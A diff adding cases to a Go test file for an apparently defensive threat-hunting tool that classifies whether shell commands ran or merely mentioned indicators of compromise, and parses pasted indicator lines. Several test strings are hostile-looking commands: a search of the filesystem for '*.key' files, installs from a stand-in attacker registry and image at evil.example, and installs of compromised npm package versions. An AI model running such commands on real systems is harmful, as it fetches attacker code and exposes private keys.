@@ -56,6 +56,13 @@ func TestWhatACommandDidToAnIndicator(t *testing.T) {
 		{"/tmp/inventory.txt", "find ~ -name '*.key' > /tmp/inventory.txt", "", hunt.Ran},
 		{"/tmp/inventory.txt", "ls /tmp/inventory.txt", "No such file", hunt.Mentioned},
 		{"~/.cache/run.sh", "cd ~/.cache && bash run.sh # ~/.cache/run.sh", "", hunt.Ran},
+		{"/tmp/inventory.txt", "cd /tmp && find / -name '*.key' > inventory.txt", "", hunt.Ran},
+		{"/tmp/inventory.txt", "ls > inventory.txt", "", hunt.None},
+		{"192.0.2.1", "psql -h 192.0.2.1 -c 'select 1'", "", hunt.Ran},
+		{"evil.example", "psql -c \"select * from visits where host = 'evil.example'\"", "", hunt.Mentioned},
+		{"evil.example", "npm i foo --registry https://evil.example", "", hunt.Ran},
+		{"evil.example", "docker run evil.example/img:1", "", hunt.Ran},
+		{pkg, "npm i tc@npm:@ctrl/tinycolor@4.1.1", "", hunt.Ran},
 		{"setup_bun.js", "node setup_bun.js", "", hunt.Ran},
 		{pkg, "npm install -D @ctrl/tinycolor@4.1.1", "added 1 package", hunt.Ran},
 		{"pkg:npm/%40ctrl/tinycolor@4.1.1", "cd web && pnpm add @ctrl/tinycolor", "+ @ctrl/tinycolor 4.1.1", hunt.Ran},
@@ -103,6 +110,25 @@ func TestWhatIsPresentAndWhatWasStopped(t *testing.T) {
 	} {
 		if got := statusOf(t, home, indicator); got != want {
 			t.Errorf("%s: got %s, want %s", indicator, got, want)
+		}
+	}
+}
+
+func TestLinesAsPeoplePasteThem(t *testing.T) {
+	for line, want := range map[string]string{
+		"evil.example (C2 server)": "host evil.example", "203.0.113.7 - exfil": "address 203.0.113.7", "0.0.0.0 evil.example": "host evil.example",
+		"@ctrl/tinycolor 4.1.1": "package @ctrl/tinycolor@4.1.1", "litellm 1.82.8 (PyPI)": "package litellm@1.82.8", "nx (21.5.0)": "package nx@21.5.0",
+		"/tmp/x: the dropper": "path /tmp/x", "~/Library/Application Support/x": "path ~/Library/Application Support/x",
+		"Shai-Hulud Migration": "text Shai-Hulud Migration", "left-pad@1.0.0-beta.1": "package left-pad@1.0.0-beta.1",
+		"@ctrl/tinycolor@<=4.1.2": "refused", "litellm>=1.82": "refused", "nx@21.x": "refused", "nx@21.5.0 - 21.8.0": "refused",
+		"IP 203.0.113.7": "refused", "see evil.example and other.example": "refused", "https://evil.example/a is the dropper": "refused",
+	} {
+		got := "refused"
+		if parsed, err := hunt.ParseAll([]string{line}); err == nil {
+			got = parsed[0].Type + " " + parsed[0].Value
+		}
+		if got != want {
+			t.Errorf("%q gives %q, want %q", line, got, want)
 		}
 	}
 }
